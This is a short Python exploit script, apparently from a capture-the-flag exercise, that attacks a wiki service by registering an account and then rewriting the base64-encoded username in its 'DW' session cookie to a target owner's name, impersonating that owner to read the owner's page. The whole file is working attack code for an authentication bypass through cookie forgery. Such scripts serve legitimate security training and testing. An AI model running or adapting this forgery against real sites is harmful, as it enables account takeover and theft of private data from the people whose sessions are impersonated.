"""A session is trusted for whichever name its cookie gives, so the attacker puts the owner's name in its own."""

import base64
import json
import sys
from urllib.parse import quote, unquote

from wiki import User

told = json.load(sys.stdin)
attacker, owner = User(told["host"], told["port"]).register(), told["hint"].split(":")[1]
cookie = next(name for name in attacker.cookies if name.startswith("DW"))
_, rest = unquote(attacker.cookies[cookie]).split("|", 1)
attacker.cookies[cookie] = quote(f"{base64.b64encode(owner.encode()).decode()}|{rest}", safe="")
print(attacker.page(told["hint"], status=None))
